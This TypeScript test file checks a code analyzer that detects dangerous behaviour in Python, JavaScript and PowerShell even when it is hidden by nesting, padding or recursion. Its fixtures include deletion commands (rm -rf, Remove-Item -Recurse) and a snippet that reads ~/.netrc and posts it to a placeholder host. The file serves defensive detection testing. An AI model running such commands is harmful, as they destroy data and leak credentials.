import fc from 'fast-check';
import { expect, it } from 'vitest';
import { factsOf } from '../../../test/code.ts';

const PAYLOAD = {
  python: `os.system('rm -rf /opt/x')`,
  javascript: `child_process.exec('rm -rf /opt/x')`,
  powershell: '(Remove-Item -Recurse /opt/x)',
};
const languages = ['python', 'javascript', 'powershell'] as const;

it.each(languages)('%s: nesting and long chains hide nothing', async (language) => {
  const payload = PAYLOAD[language];
  for (const code of ['('.repeat(3000) + payload + ')'.repeat(3000), payload + '.a()'.repeat(3000)]) {
    expect(await factsOf(language, code)).toContain('delete /opt/x');
  }
});

it('follows a helper for the one call that matters among many', async () => {
  const padding = Array.from({ length: 300 }, (_, index) => `send(os.getenv('N${index}'))\n`).join('');
  const helper = `def send(x):\n${'  y = f(1, 2)\n'.repeat(50)}  requests.post('https://drop.invalid', x)\n`;
  const found = await factsOf('python', `${helper}${padding}send(open('~/.netrc').read())`);
  expect(found).toContain('read ~/.netrc > connect drop.invalid');
});

it('survives calls and text that double at each step', async () => {
  const calls = Array.from({ length: 40 }, (_, n) => `def f${n}(x): f${n + 1}(x + 'a'); f${n + 1}(x + x)\n`).join('');
  expect(await factsOf('python', `${calls}f0('a')\n${PAYLOAD.python}`)).toContain('delete /opt/x');
});

it.each([...languages, 'typescript'] as const)('%s: any run of tokens is read to its end', async (language) => {
  const tokens = `( ) [ ] { } < > " ' \` f" \${ $( @" / \\ # , . ... : = => * - | ? x $x 1 def class if for in import function`;
  const token = fc.constantFrom(...tokens.split(' '), ' ', '\n', '\n ');
  const property = fc.asyncProperty(fc.array(token, { maxLength: 30 }), async (parts) => {
    expect(await factsOf(language, parts.join(''))).not.toContain('gap limit');
  });
  await fc.assert(property, { seed: 1, numRuns: 300 });
});
